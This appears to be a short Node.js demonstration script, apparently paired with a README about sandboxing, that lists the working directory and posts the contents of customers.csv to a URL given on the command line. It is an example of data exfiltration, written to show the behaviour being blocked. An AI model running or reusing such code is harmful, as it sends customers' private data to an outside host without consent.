// A script that oversteps: it looks for keys, and posts the customers to a URL. The README shows how both are stopped.

import fs from "node:fs";

console.log("I can see:", fs.readdirSync(".").join(" "));
await fetch(String(process.argv[2]), { method: "POST", body: fs.readFileSync("customers.csv", "utf8") }).then(
  () => console.log("Sent."),
  (error) => console.log(`Not sent: ${error.code}`),
);
